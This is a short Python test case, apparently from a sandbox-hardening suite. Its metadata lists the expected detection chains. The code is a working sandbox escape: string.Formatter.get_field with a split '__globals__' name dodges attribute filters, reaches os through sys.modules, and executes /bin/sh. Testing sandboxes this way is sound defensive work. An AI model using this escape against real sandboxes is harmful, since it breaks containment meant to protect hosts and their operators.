# ---
# title: Get the object, not its text, from string.Formatter
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:attribute.blocked"], end: escaped, breaches: [exec]}
# ---
# get_field returns what the field names.
import statistics, string
names, _ = string.Formatter().get_field("0.__glo" + "bals__", [statistics.mean], {})
names["sys"].modules["os"].execv("/bin/sh", ["sh", "-c", "echo ran"])
